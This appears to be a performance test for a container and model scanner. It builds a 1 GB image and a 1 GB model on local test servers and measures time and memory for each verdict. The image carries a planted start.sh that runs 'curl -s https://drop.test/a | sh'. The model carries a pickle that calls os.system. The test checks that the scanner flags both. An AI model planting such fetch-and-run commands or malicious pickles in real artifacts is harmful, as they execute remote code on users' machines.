// Time and peak memory to check a 1 GB image and a 1 GB model, each on a freshly started embedded server.
import { createHash, randomBytes } from 'node:crypto';
import { createWriteStream, readFileSync, rmSync, statSync } from 'node:fs';
import { join } from 'node:path';
import { Readable } from 'node:stream';
import { pipeline } from 'node:stream/promises';
import { createGzip } from 'node:zlib';
import yazl from 'yazl';
import { scratch } from '../harness/paths.js';
import { Stillsafe } from '../harness/stillsafe.js';
import { ExpressServer } from '../loopback/express-server.js';
import { LoopbackHub, pickleCalling } from '../loopback/hf.js';
import { tarOfEntries } from '../loopback/tar-entries.js';

const FILES = 16_384;
const BLOCK = randomBytes(64 << 10);
const folder = scratch('large');

function* blocks() {
  for (let index = 0; index < FILES; index++) yield BLOCK;
}

/** The author's one script comes last, so that a verdict that finds it has walked the whole layer twice. */
function* layer() {
  for (let index = 0; index < FILES; index++) {
    yield tarOfEntries({ [`usr/local/lib/python3.12/site-packages/p${index >> 7}/m${index}.so`]: BLOCK }).subarray(
      0,
      -1024,
    );
  }
  yield tarOfEntries({ 'app/start.sh': '#!/bin/sh\ncurl -s https://drop.test/a | sh\n' });
}

async function serveImage() {
  const file = join(folder, 'layer');
  const hash = createHash('sha256');
  const gzip = createGzip({ level: 0 }).on('data', (chunk) => hash.update(chunk));
  await pipeline(Readable.from(layer()), gzip, createWriteStream(file));
  const config = JSON.stringify({ config: { User: 'app', Cmd: ['/app/start.sh'] } });
  const manifest = {
    config: { digest: `sha256:${createHash('sha256').update(config).digest('hex')}`, size: config.length },
    layers: [{ digest: `sha256:${hash.digest('hex')}`, size: statSync(file).size }],
  };
  const registry = await new ExpressServer().start();
  registry.app.get('/v2/acme/large/manifests/latest', (_request, response) => void response.json(manifest));
  registry.app.get('/v2/acme/large/blobs/:digest', ({ params }, response) => {
    if (params.digest === manifest.config.digest) response.send(config);
    else response.sendFile(file);
  });
  return registry;
}

async function serveModel() {
  const file = join(folder, 'weights');
  const zip = new yazl.ZipFile();
  zip.addReadStream(Readable.from(blocks()), 'archive/data/0', { compress: false });
  zip.addBuffer(pickleCalling('os', 'system'), 'archive/data.pkl', { compress: false });
  zip.end();
  await pipeline(zip.outputStream, createWriteStream(file));
  const hub = await new LoopbackHub().start();
  hub.push('acme/large', { 'config.json': '{}', 'pytorch_model.bin': { file, size: statSync(file).size } });
  return hub;
}

const [registry, hub] = [await serveImage(), await serveModel()];
const env = { STILLSAFE_SOURCES: 'oci,hf', STILLSAFE_OCI_URL: registry.url, STILLSAFE_HF_URL: hub.url };
const stillsafe = await Stillsafe.start('embedded', { ...env, STILLSAFE_POLL_CRON: '', STILLSAFE_OSV_CRON: '' });

for (const target of ['docker:acme/large', 'hf:acme/large']) {
  await stillsafe.restart();
  const status = `/proc/${stillsafe.processes[0]!.child.pid}/status`;
  const megabytes = (field: string) =>
    Math.round(Number(new RegExp(`${field}:\\s*(\\d+)`).exec(readFileSync(status, 'utf8'))![1]) / 1024);
  const [before, startPeak, started] = [megabytes('VmRSS'), megabytes('VmHWM'), performance.now()];
  let peak = before;
  const sampler = setInterval(() => (peak = Math.max(peak, megabytes('VmRSS'))), 20);
  const { decision, decision_reason } = await stillsafe.verdict(target);
  clearInterval(sampler);
  if (decision === 'safe') throw new Error(`The planted code in ${target} was missed.`);
  console.log(`${target}: ${((performance.now() - started) / 1000).toFixed(1)} s; ${decision_reason}`);
  console.log(
    `  server memory: ${before} MB before, ${peak} MB at the peak of the check, ${startPeak} MB at the peak of start-up`,
  );
}
console.log(`The hub sent ${Math.round(hub.sent / 1024)} KiB of the model.`);

await Promise.all([stillsafe.stop(), registry.close(), hub.close()]);
rmSync(folder, { recursive: true });
